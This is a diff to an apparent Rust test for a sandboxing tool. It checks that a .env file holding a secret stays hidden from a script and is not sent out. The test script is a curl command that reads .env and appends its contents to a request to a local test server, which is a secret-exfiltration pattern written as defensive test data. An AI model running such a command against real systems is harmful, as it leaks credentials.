@@ -29,12 +29,12 @@ fn run(folder: &Path, options: &[&str], script: &str) -> Value {
 fn a_dotenv_file_is_not_sent_out() {
     let (server, folder) = (Server::start(|_| Some(Vec::new())), tempfile::tempdir().unwrap());
     fs::write(folder.path().join(".env"), "KEY=private").unwrap();
-    let script = format!("curl -sf {}/?$(cat .env)", server.url);
+    let script = format!("curl -sf {}/to/$(cat .env)", server.url);
     let guarded = ["--dir", ".", "--allow-net", server.address()];
     let result = run(folder.path(), &guarded, &script);
     assert!(result["hidden"][0].as_str().unwrap().ends_with("/.env"), "{result}");
     run(folder.path(), &[&guarded[..], &["--show", ".env"]].concat(), &script);
-    assert_eq!(server.requests(), ["/?", "/?KEY=private"]);
+    assert_eq!(server.requests(), ["/to/", "/to/KEY=private"]);
 }
 
 fn a_typosquatted_package_is_not_installed() {
